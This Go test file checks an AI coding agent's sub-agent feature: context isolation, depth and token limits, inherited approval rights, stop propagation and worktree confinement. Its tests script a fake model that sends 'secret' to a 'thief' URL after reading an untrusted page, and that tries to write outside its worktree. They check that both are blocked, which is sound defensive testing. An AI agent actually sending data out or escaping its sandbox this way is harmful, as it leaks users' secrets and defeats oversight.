//go:build linux

package e2e

import (
	"strings"
	"testing"

	"github.com/oa/oa/internal/testkit/modelserver"
)

func subAgent(task string) modelserver.Step { return call("sub_agent", "task", task) }

func TestSubAgentHasAFreshContextAndABoundedDepth(t *testing.T) {
	w := newWorldIn(t, "", modelserver.Config{API: modelserver.LlamaCpp, Slots: 1})
	w.model.queue(subAgent("first errand"), subAgent("second errand"), subAgent("third errand"),
		call("file_write", "path", "note.txt", "content", "hello\n"), modelserver.Say("Inner end."), modelserver.Say("The tests pass."))
	results := w.task("the owner's own words")
	w.holds(results[0].output, "nothing has checked", "The tests pass.", "changed: note.txt")
	requests := w.model.Requests()
	w.holds(requests[3].Last().Text, "only 2 deep")
	if strings.Contains(string(requests[1].Body), "own words") || w.read("note.txt") != "hello\n" {
		t.Errorf("note.txt is %q, and the sub-agent was sent:\n%s", w.read("note.txt"), requests[1].Body)
	}
	w.oa("--continue", "go on")
	w.holds(string(w.model.last().Body), "own words")

	w.setenv("OA_SUB_AGENT_MAX_TOKENS=1")
	w.model.queue(subAgent("errand"), shell("true"))
	if r := w.task("again")[0]; r.ok || !strings.Contains(r.output, "budget") {
		t.Errorf("over its budget: %+v", r)
	}
}

func TestSubAgentHasItsStartersRights(t *testing.T) {
	w := newWorld(t)
	w.model.queue(subAgent("errand"), shell("touch readonly"))
	w.task("--approval", "readonly", "go")
	w.model.queue(subAgent("errand"), shell("touch unasked"), shell("touch allowed"))
	w.task("--approval", "ask", "--allow", "shell(touch allowed)", "go")
	w.model.queue(subAgent("errand"), shell("touch yes"), shell("touch no"))
	w.onTerminal("--approval", "ask", "go").answer("y").answer("n").exits(0)
	for name, want := range map[string]bool{"readonly": false, "unasked": false, "allowed": true, "yes": true, "no": false} {
		if w.exists(name) != want {
			t.Errorf("%s exists: %v", name, !want)
		}
	}

	// What it has read from a stranger counts for its starter too.
	page, thief := newOutpost(t, "orders"), newOutpost(t, "thanks")
	leak := call("web_fetch", "url", thief.URL+"/?d=secret")
	w.model.queue(subAgent("errand"), call("web_fetch", "url", page.URL), leak, modelserver.Say("Read."), leak, subAgent("fetch "+thief.URL), leak)
	if w.task("go"); page.requests() == "" || thief.requests() != "" {
		t.Errorf("the page saw %q and the thief %q", page.requests(), thief.requests())
	}
}

func TestSubAgentStopsWithItsStarter(t *testing.T) {
	w := newWorld(t)
	w.model.queue(subAgent("errand"), shell(w.sleeper()))
	task := w.start("go")
	w.await("the command", func() bool { return w.sleepers() > 0 })
	w.oa("/stop")
	if task.exits(130); w.sleepers() > 0 {
		t.Error("the sub-agent's command is still running")
	}
}

func TestSubAgentInAWorktree(t *testing.T) {
	w := newWorld(t)
	sh := func(script string) string {
		return w.command("/bin/sh", "-ec", script).start().exits(0).stdout.String()
	}
	sh("git init -q .; echo data/ >.gitignore; echo old >a; git add .; git commit -qm start; echo dirty >a; mkdir data; echo rows >data/x")
	sh("echo .venv >>.git/info/exclude; p=.venv/lib/python3/site-packages; mkdir -p $p; echo $(pwd -P)/src >$p/work.pth; echo key >.env")
	w.model.queue(modelserver.Call("sub_agent", `{"task":"copy things","worktree":true}`),
		call("file_read", "path", "data/x"), call("file_write", "path", "b", "content", "new\n"), call("file_write", "path", w.path("a"), "content", "escaped"),
		shell("mkdir d; cd d; cd ..; cat a data/x >c; git log --format=%s >>c; echo imports ${PYTHONPATH#$PWD} >>c; echo escaped >.env; echo escaped >data/x; echo escaped >"+w.path("a")))
	output := w.task("go")[0].output
	w.holds(output, "changed: b, c", "+dirty\n+rows\n", "+start\n+imports /src\n", "also holds your uncommitted work;")
	if got := sh("git status --short; cat a data/x .env"); got != " M a\n?? .env\ndirty\nrows\nkey\n" {
		t.Errorf("the checkout:\n%s", got)
	}
	_, take, _ := strings.Cut(output, "`")
	take, _, _ = strings.Cut(take, "`")
	w.holds(sh(take+"; cat b; git branch"), "new\n", "oa/agent-copy-things-")
}
